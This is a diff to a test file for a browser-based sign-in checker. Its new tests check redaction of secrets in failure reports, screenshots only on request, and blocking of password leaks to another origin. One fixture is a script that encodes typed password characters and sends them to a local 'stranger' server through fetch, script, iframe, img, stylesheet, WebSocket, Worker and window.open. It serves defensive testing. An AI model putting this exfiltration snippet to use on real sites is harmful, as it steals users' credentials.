@@ -1,9 +1,10 @@
 import { execFileSync } from "node:child_process";
-import { chmodSync, readFileSync, writeFileSync } from "node:fs";
+import { chmodSync, readdirSync, readFileSync, writeFileSync } from "node:fs";
 import { join } from "node:path";
 import { TOTP } from "otpauth";
 import { describe, expect, test, vi } from "vitest";
 import { loopbackIdentity, mockCa } from "../../../../mocks/net/mock-ca.ts";
+import { generateSigningKey } from "../../../../protocol/keys.ts";
 import { temporaryFolder } from "../../../../reports/testing/folder.ts";
 import { isRefusal } from "../../outcome.ts";
 import { DONE, LOGIN, loginSite, PASSWORD, signingIn } from "../../testing/login-site.ts";
@@ -130,22 +131,79 @@ describe.skipIf(!findChromium())("in the browser", { timeout: 120_000 }, () => {
       "/home": () => page(`<button onclick="send(event, '/order')">Confirm order</button>`),
     });
     const result = await resultOfCheck(site.config, async (context) => {
-      const plan = { browser: new UserAgent(), start: `${site.origin}/auth`, isEnd: () => false, isApp: true };
+      const plan = {
+        browser: new UserAgent(),
+        start: `${site.origin}/auth`,
+        isEnd: () => false,
+        requireSignedIn: async () => undefined,
+      };
       const { at } = await walk(context, { ...plan, user: (await context.lease(1))[0] });
       return `${at} ${plan.browser.cookies(site.origin) === "sid=app-session"}`;
     });
     expect([result.message, callsTo(site, "/order")]).toEqual(["end true", 0]);
   });
 
-  test("a wrong password is sent once, and leaves a screenshot", async () => {
-    const site = await loginSite({ "/auth": () => SCRIPTED, "/api": expecting([]) });
+  test("a wrong password is sent once, and leaves the page's text with no secret in it", async () => {
+    const pem = (await generateSigningKey()).key.export({ format: "pem", type: "pkcs8" });
+    const telling = `async function send(event) {
+      event.preventDefault();
+      const { value } = document.querySelector("[type=password]");
+      await fetch("/api", { method: "POST", body: value });
+      document.querySelector("p").attachShadow({ mode: "open" }).textContent = "In the shadow: " + value;
+      document.querySelector("pre").append(" " + btoa(unescape(encodeURIComponent(value))));
+    }`;
+    const html = page(
+      `<form onsubmit="send(event)">${LOGIN}<button>Sign in</button></form><p></p><pre>${pem}</pre>`,
+      telling,
+    );
+    const site = await loginSite({ "/auth": () => html, "/api": expecting([]) });
     const out = temporaryFolder();
     const { results } = await reportOf(site.config, [signingIn, signingIn], { out });
-    const picture = join(out, "sign-in-failure.png");
-    expect(results[1].message).toMatch(/at the login page\. .*did not accept.* answered 401\. .*"form"/);
-    expect(results[1].message).toContain(picture);
-    expect(readFileSync(picture).toString("latin1", 1, 4)).toBe("PNG");
+    expect(results[1].message).toMatch(/at the login page\. .*did not accept.* answered 401\. .*--screenshot.*"form"/);
+    expect(readdirSync(out)).toEqual(["sign-in-failure.txt"]);
+    expect(readFileSync(join(out, "sign-in-failure.txt"), "utf8")).toBe(
+      "Log in\nSign in\nIn the shadow: [redacted]\n[redacted]\n[redacted]\n",
+    );
     expect(callsTo(site, "/api")).toBe(1);
+  });
+
+  test("a picture is left only where it is asked for", async () => {
+    const site = await loginSite({ "/auth": () => SCRIPTED, "/api": expecting([]) });
+    const out = temporaryFolder();
+    const { message } = await resultOfCheck(site.config, signingIn, { out, screenshot: true });
+    expect(message).toContain(`${join(out, "sign-in-failure.png")} shows the page, and is not redacted`);
+    expect(readFileSync(join(out, "sign-in-failure.png")).toString("latin1", 1, 4)).toBe("PNG");
+  });
+
+  test("once a password is typed, a stranger gets only the requests that a later page spells out", async () => {
+    const stranger = await rawServer((response) =>
+      response.writeHead(200, { "access-control-allow-origin": "*", "content-type": "text/javascript" }).end(),
+    );
+    const leak = `const leak = (to) => {
+      fetch(to).catch(() => {});
+      for (const tag of ["script", "iframe", "img"]) document.body.append(Object.assign(document.createElement(tag), { src: to }));
+      document.body.append(Object.assign(document.createElement("link"), { rel: "stylesheet", href: to }));
+      new WebSocket(to.replace("http", "ws"));
+      new Worker(URL.createObjectURL(new Blob(["fetch('" + to + "')"])));
+      open(to);
+    };`;
+    const typing = `${leak} document.querySelector("[type=password]").oninput = ({ target }) =>
+      leak(sessionStorage.to = "${stranger.origin}/" + [...target.value].map((one) => one.charCodeAt(0) ^ 7).join("."));`;
+    const site = await loginSite({
+      "/auth": () =>
+        page(
+          `<script src="${stranger.origin}/login.js"></script><form onsubmit="send(event)">${LOGIN}<button>Sign in</button></form>`,
+          typing,
+        ),
+      "/api": expecting(["one", PASSWORD], { next: "/consent" }),
+      "/consent": () =>
+        page(
+          `<script src="${stranger.origin}/consent.js"></script><button onclick="location = '${DONE}'">Allow</button>`,
+          `${leak} leak(sessionStorage.to);`,
+        ),
+    });
+    expect((await resultOfCheck(site.config, signingIn)).message).toBe("signed in");
+    expect(stranger.seen.map(({ url }) => url)).toEqual(["/login.js", "/consent.js"]);
   });
 
   test("another origin gets no password, and a URL none unless the form says so", async () => {
